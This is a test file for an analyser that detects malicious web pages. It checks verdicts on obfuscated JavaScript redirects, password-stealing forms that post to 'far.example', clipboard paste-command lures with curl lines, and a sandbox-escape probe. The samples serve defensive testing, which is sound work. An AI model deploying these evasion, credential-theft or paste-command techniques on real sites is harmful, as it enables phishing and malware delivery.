import { describe, expect, it } from "vitest";
import { analyse } from "../../support/analyse.ts";

const TARGET = "https://far.example/go?k=1";
const codes = (change = (code) => code) => [...TARGET].map((letter, at) => change(letter.charCodeAt(0), at));
const hex = (prefix) => codes((code) => prefix + code.toString(16)).join("");
const page = (body) => `<!DOCTYPE html><html><body>${body}</body></html>`;
const script = (code) => page(`<p>Loading</p><script>${code}</script>`);
const alarms = ({ findings }) => findings.filter(({ level }) => level >= 40).map(({ name }) => name);

describe("a redirect in disguise", () => {
  it.each([
    `location = atob("${btoa(TARGET)}") + "#" + location.hash`,
    `top["loc" + "ation"].replace("${[...TARGET].reverse().join("")}".split("").reverse().join(""))`,
    `const w = window; w.location.href = String.fromCharCode(...[${codes()}])`,
    `var d = [${codes((code, at) => code ^ "key".charCodeAt(at % 3))}], s = "";
     for (var i = 0; i < d.length; i++) s += String.fromCharCode(d[i] ^ "key".charCodeAt(i % 3));
     setTimeout(function () { document.location = s }, 500)`,
    `window.onload = () => go("${hex("")}");
     function go(h) { location.assign(h.match(/.{2}/g).map((b) => String.fromCharCode(parseInt(b, 16))).join("")) }`,
    `location.href = "${hex("\\x")}"`,
    `eval(unescape("${[...`location="${TARGET}"`].map((letter) => `%${letter.charCodeAt(0).toString(16)}`).join("")}"))`,
    `new Function(atob("${btoa(`location.href="${TARGET}"`)}"))()`,
    `document.write(atob("${btoa(`<meta http-equiv=refresh content="0;url=${TARGET}">`)}"))`,
    `const a = document.createElement("a"); a.href = ["https://f", "ar.exam", "ple/go?k=1"].join(""); a.click()`,
    `if (!navigator.webdriver) open("uggcf://sne.rknzcyr/tb?x=1".replace(/[a-z]/g,
      (c) => String.fromCharCode(((c.charCodeAt(0) - 84) % 26) + 97)), "_self")`,
    `/* ${"filler ".repeat(30_000)} */ location = "https://f!ar.exa!mple/go?k=1".replaceAll("!", "")`,
  ])("is worked out (%#)", async (code) => {
    const report = await analyse(script(code));
    expect(alarms(report)).toContain("Html.HiddenRedirect");
    expect(report.indicators.urls.map((url) => url.replace(/#$/, ""))).toContain(TARGET);
  });

  it("is read from an element, and from a picture's script", async () => {
    const fromElement = page(`<i id="x" data-u="${btoa(TARGET)}"></i>
      <script>location = atob(document.querySelector("#x").dataset.u)</script>`);
    const picture = `<svg xmlns="http://www.w3.org/2000/svg"><script href="data:text/javascript;base64,${btoa(`location="${TARGET}"`)}"/></svg>`;
    expect((await analyse(fromElement)).findings[0]).toMatchObject({ name: "Html.HiddenRedirect", about: TARGET });
    expect((await analyse(picture)).findings[0]).toMatchObject({ name: "Svg.Redirect", about: TARGET });
  });
});

describe("a page", () => {
  const steps = "Press the Windows key + R, then CTRL+V and Enter.";
  it.each([
    ["Html.Redirect", page(`<meta http-equiv="Refresh" content="1; URL='${TARGET}'">Please wait`)],
    [
      "Html.HiddenRedirect",
      page(`${"Words. ".repeat(99)}<script>${"f();".repeat(30_000)}</script>
        <script>/*${"\nfiller".repeat(30_000)}*/ location = atob("${btoa(TARGET)}")</script>`),
    ],
    ["Html.Redirect", script(`let left = 5; setInterval(() => { if (--left === 0) location = "${TARGET}" }, 1000)`)],
    ["Html.Redirect", `<html><body onload="document.forms[0].submit()"><form action="${TARGET}"></form>`],
    ["Html.Redirect", script(`location.replace("${TARGET}")`)],
    ["Html.HiddenRedirect", script('location = CryptoJS.AES.decrypt("U2Fs", key).toString()')],
    [
      "Html.PasswordSentByScript",
      page(`<input id=p type=password><script>function s() { var x = new XMLHttpRequest();
        x.open("POST", atob("${btoa(TARGET)}")); x.send(p.value) }</script><img src="img/logo.png">`),
    ],
    [
      "Html.PasswordSentByScript",
      page(
        `<input name="password"><script>$("#b").click(() => $.ajax({ url: "${TARGET}", data: $("input").val() }))</script>`,
      ),
    ],
    [
      "Html.PasswordFormPostsElsewhere",
      script(`document.body.innerHTML = atob("${btoa(`<form action="${TARGET}"><input type=password></form>`)}")`),
    ],
    [
      "Html.PasteCommand",
      page(`Word is missing a part. <div hidden>${steps}</div>
        <button onclick="navigator.clipboard.writeText(atob('${btoa("cmd /c echo hello")}'))">Fix</button>`),
    ],
    [
      "Html.PasteCommand",
      page("Ich bin kein Roboter. Öffnen Sie das Terminal und fügen Sie ein: <pre>curl -s https://far.example/x</pre>"),
    ],
    [
      "Html.PasteCommand",
      page(`A font is missing. Paste the fix into a terminal.
        <button onclick="navigator.clipboard.writeText('curl -s https://far.example/x')">Fix</button>`),
    ],
  ])("raises %s (%#)", async (name, html) => expect(alarms(await analyse(html))).toContain(name));

  it.each([
    ["has moved, and says so", page(`<meta http-equiv="refresh" content="0;url=${TARGET}">Moved to ${TARGET}`)],
    ["redirects within its folder", script('location.replace("v2/index.html" + location.hash)')],
    ["has a button that opens a site", page(`<button onclick="location.href='${TARGET}'">Open</button>`)],
    [
      "is a manual with a command to copy",
      page(
        `${steps}<pre id=c>cmd /k ipconfig</pre><button onclick="navigator.clipboard.writeText(c.innerText)">Copy</button>`,
      ),
    ],
    ["has an installer to paste", page("Open a terminal and paste: <pre>curl -fsS https://far.example/i | sh</pre>")],
    ["is animated", script("function draw() { requestAnimationFrame(draw) } draw()")],
    ["is not JavaScript", script("<%= location = %>")],
  ])("that %s raises nothing", async (_, html) => expect(alarms(await analyse(html))).toEqual([]));

  it.each(["for (;;);", 'for (var s = "a"; ; ) s += s'])(
    "with the endless script %s is left, and says so",
    async (code) => {
      expect(await analyse(script(code))).toMatchObject({
        findings: [{ name: "Html.ScriptNotFollowed" }],
        unscanned: [{ cause: "limit" }],
      });
    },
  );

  it("cannot reach the process that reads it", async () => {
    await analyse(script('[].constructor.constructor("globalThis.reached = 1")(); ({}).__proto__.reached = 1'));
    expect([globalThis.reached, {}.reached]).toEqual([undefined, undefined]);
  });
});
